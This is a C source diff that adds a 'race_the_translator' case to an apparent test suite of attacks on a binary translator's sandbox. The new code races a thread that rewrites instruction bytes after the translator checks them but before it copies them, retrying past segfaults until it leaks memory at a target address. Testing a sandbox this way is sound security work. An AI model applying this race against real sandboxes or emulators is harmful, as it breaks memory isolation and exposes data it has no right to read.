@@ -1,4 +1,6 @@
 // Reads or writes what is not its own, at an address that the test names.
+#include <pthread.h>
+#include <setjmp.h>
 #include <signal.h>
 
 #include "attack.h"
@@ -45,6 +47,41 @@ static void read_real_fs(void)
     run_relative("\x64\x48\x8b\x05");
 }
 
+static sigjmp_buf next_round;
+
+static void go_on(int signal)
+{
+    siglongjmp(next_round, signal);
+}
+
+// Between a three-byte NOP and `mov (%rdi), %rax`, each followed by RET.
+static void *flip(void *code)
+{
+    for (;;) {
+        *(volatile uint32_t *)code = 0xc3001f0f;
+        *(volatile uint32_t *)code = 0xc3078b48;
+    }
+    return NULL;
+}
+
+// Changes an instruction after the translator has looked at it, and before it has copied it.
+static void race_the_translator(void)
+{
+    char *page = new_pages(1, ANY_ACCESS), *code = page + 62;
+    // Once code has written to its own page, the translator leaves that writable.
+    ((void (*)(void))memcpy(page, "\xc6\x05\x10\0\0\0\x01\xc3", 8))(); // movb $1, 16(%rip); ret
+    memcpy(code, "\x31\xc0\x0f\x1f\x00\xc3", 6);                        // xor %eax, %eax first
+    pthread_create(&(pthread_t){0}, NULL, flip, code + 2);
+    signal(SIGSEGV, go_on);
+    for (volatile int round = 0; round < 3000; round++) {
+        long value = sigsetjmp(next_round, 1) ? 0 : ((long (*)(uintptr_t))code)(target);
+        if (value != 0) {
+            printf("%lx\n", value);
+            return;
+        }
+    }
+}
+
 // Turns the translation of a ten-byte MOV into `rdgsbase %rax`, which the translator would never
 // emit, and which shows its own GS.
 static void overwrite_code_cache(void)
@@ -68,6 +105,7 @@ int main(int count, char **arguments)
         ATTACK(read_absolute),
         ATTACK(read_relative),
         ATTACK(read_real_fs),
+        ATTACK(race_the_translator),
         ATTACK(overwrite_code_cache),
         {0},
     };
